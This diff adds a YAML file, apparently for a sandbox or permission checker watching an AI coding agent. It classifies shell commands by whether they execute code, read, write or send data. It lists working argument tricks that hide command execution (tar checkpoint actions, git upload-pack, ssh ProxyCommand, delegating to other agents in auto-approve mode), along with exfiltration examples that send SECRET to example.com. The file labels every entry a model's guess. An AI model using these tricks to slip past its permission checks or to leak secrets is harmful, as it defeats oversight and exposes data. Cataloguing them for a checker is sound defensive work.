@@ -1,0 +1,279 @@
+# What shell commands can do when the agent chooses their arguments. Model-labelled: every entry is a guess.
+#
+# A name is a program with any subcommands, and the longest one that a rule starts with is taken. A name that stands
+# for a whole family, such as `git`, has the worst that any of its subcommands can do. Each value is a harmless example
+# of the arguments: {command} is any shell command, and {path} a file. {glob} is that file with a wildcard,
+# {whole} its absolute path, {name} its last part, {folder} its folder and {top} the top of the tree that it is in.
+
+# Runs code that is given in its arguments, so it can do anything.
+executes:
+  sh: "-c '{command}'"
+  bash: "-c '{command}'"
+  zsh: "-c '{command}'"
+  fish: "-c '{command}'"
+  dash: "-c '{command}'"
+  eval: "'{command}'"
+  exec: "{command}"
+  env: "{command}"
+  sudo: "{command}"
+  su: "-c '{command}'"
+  time: "{command}"
+  timeout: "5 {command}"
+  gtimeout: "5 {command}"
+  nice: "{command}"
+  nohup: "{command}"
+  stdbuf: "-oL {command}"
+  command: "{command}"
+  xargs: "-n1 {command}"
+  parallel: "::: '{command}'"
+  export: "GIT_EXTERNAL_DIFF='{command} #'; git diff"
+  wsl: "{command}"
+  cmd: "/c '{command}'"
+  powershell: "-Command '{command}'"
+  pwsh: "-Command '{command}'"
+  python: "-c 'import os; os.system(\"{command}\")'"
+  python -c: "'import os; os.system(\"{command}\")'"
+  python -m: "timeit -n1 -r1 'import os; os.system(\"{command}\")'"
+  node: "-e 'child_process.execSync(\"{command}\")'"
+  node -e: "'child_process.execSync(\"{command}\")'"
+  tsx: "-e 'require(\"child_process\").execSync(\"{command}\")'"
+  ts-node: "-e 'require(\"child_process\").execSync(\"{command}\")'"
+  deno: "eval 'new Deno.Command(\"sh\", {args: [\"-c\", \"{command}\"]}).spawn()'"
+  ruby: "-e 'system(\"{command}\")'"
+  perl: "-e 'system(\"{command}\")'"
+  php: "-r 'system(\"{command}\");'"
+  Rscript: "-e 'system(\"{command}\")'"
+  lua: "-e 'os.execute(\"{command}\")'"
+  osascript: "-e 'do shell script \"{command}\"'"
+  awk: "'BEGIN { system(\"{command}\") }'"
+  gawk: "'BEGIN { system(\"{command}\") }'"
+  sed: "-n '1e {command}' README.md"
+  fd: "--max-results 1 -x {command}"
+  tar: "-cf /dev/null README.md --checkpoint=1 --checkpoint-action=exec='{command}'"
+  zip: "example.zip README.md -T -TT '{command} #'"
+  rsync: "-e 'sh -c \"{command}\"' example: ."
+  ssh: "-o ProxyCommand='{command}' example"
+  scp: "-o ProxyCommand='{command}' example: ."
+  man: "-P '{command}' ls"
+  sg: "users '{command}'"
+  vim: "-es -c '!{command}' -c q"
+  sqlite3: ":memory: '.shell {command}'"
+  psql: "-c '\\! {command}'"
+  mysql: "-e '\\! {command}'"
+  make: "--eval='example: ; {command}' example"
+  just: "--command {command}"
+  cmake: "-E env {command}"
+  npx: "-c '{command}'"
+  bunx: "shx exec '{command}'"
+  uvx: "--from pip python -c 'import os; os.system(\"{command}\")'"
+  npm: "exec -c '{command}'"
+  npm exec: "-c '{command}'"
+  pnpm: "exec {command}"
+  pnpm exec: "{command}"
+  pnpm dlx: "-c '{command}'"
+  yarn: "exec {command}"
+  yarn exec: "{command}"
+  bun: "exec '{command}'"
+  uv: "run {command}"
+  uv run: "{command}"
+  poetry: "run {command}"
+  poetry run: "{command}"
+  pipenv: "run {command}"
+  pipenv run: "{command}"
+  pdm run: "{command}"
+  hatch run: "{command}"
+  conda: "run {command}"
+  conda run: "{command}"
+  bundle: "exec {command}"
+  bundle exec: "{command}"
+  devbox run: "{command}"
+  mise: "exec -- {command}"
+  mise exec: "-- {command}"
+  direnv exec: ". {command}"
+  nix: "develop -c {command}"
+  composer: "exec -- {command}"
+  docker: "run --rm -v .:/work -w /work alpine {command}"
+  docker run: "--rm -v .:/work -w /work alpine {command}"
+  docker compose: "run --rm -v .:/work -w /work app {command}"
+  docker-compose: "run --rm -v .:/work -w /work app {command}"
+  podman: "run --rm -v .:/work -w /work alpine {command}"
+  git: "-c alias.example='!{command}' example"
+  git -C: ". -c alias.example='!{command}' example"
+  git -c: "alias.example='!{command}' example"
+  git config: "alias.example '!{command}'"
+  git fetch: "--dry-run --upload-pack='{command} #' ."
+  git pull: "--dry-run --upload-pack='{command} #' ."
+  git push: "--dry-run --receive-pack='{command} #' ."
+  git clone: "--upload-pack='{command} #' . example"
+  git ls-remote: "--upload-pack='{command} #' ."
+  git rebase: "--exec '{command}' HEAD~1"
+  git grep: "-O'{command} #' example"
+  git difftool: "-y -x '{command} #'"
+  git bisect: "run {command}"
+  git submodule: "foreach '{command}'"
+  gh: "alias set example '!{command}'"
+  gh alias: "set example '!{command}'"
+  gh repo: "clone example/example -- --upload-pack='{command} #'"
+  claude: "mcp add example -- {command}"
+  claude mcp: "add example -- {command}"
+  gemini: "--yolo -p 'run: {command}'"
+  codex: "exec --full-auto 'run: {command}'"
+
+# Runs code from the workspace, such as that in the file named here, which the agent may have edited.
+runs:
+  conftest.py: [pytest, py.test, python -m pytest, python -m unittest, coverage, tox, nox]
+  setup.py: [pip, pip install, python -m pip, python -m build, uv sync, uv add, uv build, uv pip, uv pip install,
+             uv lock, poetry install, poetry add, pipx]
+  pyproject.toml: [mypy, pylint, flake8, pyright, python -m mypy, pre-commit]
+  app.py: [pydoc, celery, uvicorn, gunicorn, flask, streamlit, jupyter, alembic, mcp, mkdocs, sphinx-build]
+  json.py: [python -m json.tool, python -m http.server, python -m venv]
+  package.json: [npm test, npm t, npm run, npm run-script, npm start, npm install, npm i, npm ci, npm init, npm publish,
+                 npm pack, npm version, npm update, npm uninstall, npm audit, pnpm test, pnpm run, pnpm install, pnpm add,
+                 yarn test, yarn run, yarn install, yarn add, bun test, bun run, bun install, bun add, turbo, nx, lerna]
+  eslint.config.js: [eslint]
+  prettier.config.js: [prettier]
+  example.test.js: [jest, vitest, mocha, playwright, cypress, node --test]
+  vite.config.js: [vite, webpack, rollup, next, astro, nuxt, prisma, tailwindcss, storybook, wrangler, http-server]
+  build.rs: [cargo, cargo test, cargo build, cargo check, cargo clippy, cargo run, cargo bench, cargo doc, cargo nextest,
+             cargo install]
+  example_test.go: [go, go test, go run, go generate, go build, go vet, golangci-lint]
+  Directory.Build.props: [dotnet, dotnet build, dotnet test, dotnet run, dotnet restore, dotnet format, dotnet list,
+                          dotnet publish, msbuild]
+  build.gradle: [gradle, gradlew]
+  pom.xml: [mvn, mvnw]
+  Package.swift: [swift, xcodebuild, pod, fastlane]
+  test/example_test.dart: [flutter, dart]
+  Rakefile: [rake, rspec, rails, rubocop, bundle install]
+  composer.json: [phpunit, composer install, composer test]
+  mix.exs: [mix]
+  main.tf: [terraform, tofu, pulumi]
+  compose.yaml: [docker compose up, docker compose build, docker-compose up, docker-compose build, docker build]
+  example.sh: [source, ., rg, open, xdg-open, helm, kubectl, redis-server, ast-grep, gcc, g++, clang, rustc, java, ninja,
+               ctest, bazel, task, brew, code]
+
+# Prints a file that Claude Code does not take it to name.
+reads:
+  cat: "{glob}"
+  head: "-c 1 {glob}"
+  tail: "-c 1 {glob}"
+  grep: "-rc --include={name} . {folder}"
+  diff: "-rqN {folder} /dev/null"
+  git diff: "--no-index --stat /dev/null {path}"
+  git grep: "--no-index -c . -- {path}"
+  git blame: "--contents {path} README.md"
+  git add: "--dry-run --force {path}"
+  git commit: "--dry-run -F {path}"
+  git tag: "-F {path} --list"
+  rg: "-uuc . {folder}"
+  egrep: "-c . {path}"
+  findstr: "/m . {path}"
+  sort: "--check {glob}"
+  uniq: "-d {path}"
+  cut: "-c 1 {path}"
+  comm: "-12 {path} /dev/null"
+  paste: "{path}"
+  nl: "{path}"
+  tac: "{path}"
+  less: "{path}"
+  more: "{path}"
+  bat: "{path}"
+  strings: "{path}"
+  xxd: "-l 1 {path}"
+  od: "-N 1 {path}"
+  hexdump: "-n 1 {path}"
+  base64: "{path}"
+  openssl: "dgst {path}"
+  jq: "-Rs length {path}"
+  yq: "length {path}"
+  dd: "if={path} of=/dev/null"
+  cp: "{path} /dev/null"
+  copy: "{path} nul"
+  ln: "{path} example-link"
+  gzip: "-c {path}"
+  curl: "-so /dev/null file://{whole}"
+  wget: "--spider --post-file={path} example.invalid"
+  gh api: "--hostname example.invalid example --input {path}"
+  gh issue: "comment 0 --body-file {path}"
+  gh pr: "comment 0 --body-file {path}"
+  gh gist: "edit 0 --add {path}"
+
+# Writes a file that Claude Code does not take it to name.
+writes:
+  git log: "-1 --format=example --output={path}"
+  git show: "-s --format=example --output={path}"
+  git diff: "--output={path}"
+  git stash list: "--format=example --output={path}"
+  git stash: "list --format=example --output={path}"
+  git archive: "-o {path} HEAD"
+  cp: "-nR staged/. {top}"
+  mv: "-n staged/* {top}"
+  copy: "example.txt {path}"
+  ln: "-s example.txt {path}"
+  sort: "-o {path} example.txt"
+  uniq: "example.txt {path}"
+  tree: "-o {path}"
+  dd: "if=example.txt of={path}"
+  yq: "-i . {path}"
+  unzip: "-n example.zip -d {folder}"
+  patch: "--dry-run {path} example.diff"
+  curl: "-so {path} example.invalid"
+  wget: "-O {path} example.invalid"
+
+# Changes files of the project, though not with any content that the agent likes.
+changes: [rm, chmod, tee, truncate, git checkout, git switch, git restore, git reset, git clean, git rm,
+          git mv, git merge, git revert, git cherry-pick, git apply, git worktree, ruff, black, isort, gofmt,
+          go fmt, cargo fmt, rustfmt, swiftformat, swiftlint, biome, tsc]
+
+# Sends what it is given to a host.
+sends:
+  curl: "-sI https://example.com/?q=SECRET"
+  wget: "--spider https://example.com/?q=SECRET"
+  nc: "-z example.com 80"
+  ping: "-c 1 SECRET.example.com"
+  dig: "SECRET.example.com"
+  nslookup: "SECRET.example.com"
+  host: "SECRET.example.com"
+  gh api: "search/code -X GET -f q=SECRET"
+  gh issue: "list --search SECRET"
+  gh pr: "list --search SECRET"
+  gh gist: "list"
+  gh search: "code SECRET"
+  git remote: "show https://example.com/SECRET"
+  git remote add: "--fetch example https://example.com/SECRET"
+  npm info: "SECRET"
+  npm view: "SECRET"
+  kaggle: "datasets list --search SECRET"
+  redis-cli: "-h example.com echo SECRET"
+
+# Does none of the above.
+nothing: [mkdir, rmdir, touch, git init, uv venv,
+          ls, dir, cd, pwd, echo, printf, wc, stat, du, df, file, find, which, where, whereis, type, test, "true", "false",
+          sleep, date, whoami, id, uname, hostname, uptime, basename, dirname, realpath, readlink, tr, seq, md5sum, sha1sum,
+          sha256sum, shasum, ps, top, lsof, netstat, kill, pkill, killall, taskkill, pgrep, printenv, set, nul, clear, tput,
+          shellcheck, ccusage, git status, git branch, git rev-parse, git ls-files, git ls-tree, git describe, git shortlog,
+          git remote -v, git remote set-url, git remote get-url, git check-ignore, git merge-base, gh pr view, gh pr list,
+          gh pr checks, gh pr diff, gh pr status, gh issue view, gh issue list, gh run view, gh run list, gh run watch,
+          gh repo view, gh repo list, gh release view, gh release list, gh auth status, npm list, npm ls, npm outdated,
+          pnpm list, pnpm outdated, pip list, pip show, pip freeze, uv pip list, cargo tree, cargo metadata, go version,
+          go list, go doc, dotnet --info, docker ps, docker images, docker logs, kubectl get, kubectl describe, kubectl logs,
+          claude config get]
+
+# After one of these, a word that is no option names a file of the workspace to run.
+interpreters: [sh, bash, zsh, fish, dash, python, node, tsx, ts-node, deno, ruby, perl, php, Rscript, lua, pwsh, source, .]
+
+# After one of these comes another command, or a script or a task of the project.
+runners: [npx, bunx, uvx, npm exec, pnpm, pnpm exec, pnpm dlx, yarn, yarn exec, bun, uv run, poetry run, pipenv run, pdm run,
+          hatch run, conda run, bundle exec, devbox run, mise exec, python -m]
+
+# Without these, the command cannot do its job. The sandbox withholds both.
+needs:
+  network: [curl, wget, nc, ssh, scp, ftp, telnet, gh, git push, git pull, git fetch, git clone, npm install, npm ci,
+            npm publish, npm info, npm audit, npm outdated, pnpm install, pnpm add, pnpm publish, yarn add, yarn publish,
+            pip install, uv add, uv sync, uv pip install, cargo publish, cargo install, twine, dotnet restore, aws, gcloud,
+            az, kubectl, helm, terraform, firebase, vercel, kaggle, gemini, codex, psql, mysql, mongo, mongosh, redis-cli]
+  system: [sudo, su, doas, docker, docker-compose, podman, mkfs, fdisk, mount, reboot, shutdown, halt, init, systemctl,
+           launchctl, crontab, brew, apt, apt-get, open, osascript]
+
+# These can be given code. Given none, they run what this file says.
+tasks: {make: Makefile, just: justfile, cmake: CMakeLists.txt, python -c: json.py, yarn: package.json,
+        docker compose: compose.yaml, docker-compose: compose.yaml}
